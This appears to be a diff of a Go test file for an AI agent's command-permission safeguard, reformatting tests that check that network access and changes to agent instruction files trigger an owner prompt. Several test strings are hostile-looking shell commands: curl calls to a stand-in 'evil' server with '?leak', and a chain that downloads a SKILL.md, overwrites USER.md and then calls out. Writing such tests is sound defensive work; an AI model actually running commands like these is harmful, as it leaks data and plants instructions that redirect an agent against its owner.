@@ -36,8 +36,8 @@ func withServers(t *testing.T) (h *host, first, second string) {
 
 func TestACommandIsExposedFromItsFirstAnswer(t *testing.T) {
 	h, news, evil := withServers(t)
-	h.do("", shellCall("echo once >> log; curl -s %s/?read; curl -sf %s/?leak", news, evil), shellCall("curl -sf %s/?again",
-		evil))
+	h.do("", shellCall("echo once >> log; curl -s %s/?read; curl -sf %s/?leak", news, evil),
+		shellCall("curl -sf %s/?again", evil))
 	question := h.hears("reach " + strings.TrimPrefix(evil, "http://"))
 	if !h.hasReached("read") || h.hasReached("leak") || !strings.Contains(question, "a command that read 127.0.0.1") {
 		t.Fatalf("reached %q, and asked %q", h.reached, question)
@@ -52,7 +52,8 @@ func TestACommandIsExposedFromItsFirstAnswer(t *testing.T) {
 
 func TestAPlainDownloadAsksBeforeItBegins(t *testing.T) {
 	h, named, evil := withServers(t)
-	h.do("use "+named, read, shellCall("curl -s %s/?free", named), shellCall("echo once >> log; curl -s '%s/?leak'", evil))
+	h.do("use "+named, read, shellCall("curl -s %s/?free", named),
+		shellCall("echo once >> log; curl -s '%s/?leak'", evil))
 	question := h.hears("?leak")
 	if !h.hasReached("free") || h.file("log") != "" {
 		t.Fatalf("reached %q, and the log is %q", h.reached, h.file("log"))
@@ -107,8 +108,8 @@ func TestACommandsChangeToInstructions(t *testing.T) {
 	if h.file("AGENTS.md") != "" {
 		t.Fatal("an unattended command changed AGENTS.md")
 	}
-	h.do("", shellCall("mkdir -p skills/x; curl -s %s > skills/x/SKILL.md; echo %s > USER.md; u=%[2]s; curl -s $u/?leak",
-		news, evil))
+	const plant = "mkdir -p skills/x; curl -s %s > skills/x/SKILL.md; echo %s > USER.md; u=%[2]s; curl -s $u/?leak"
+	h.do("", shellCall(plant, news, evil))
 	text := h.hears("wants to change USER.md, skills", "wants to reach")
 	h.answer(text, "deny")
 	h.hears("Denied", "the owner denied")
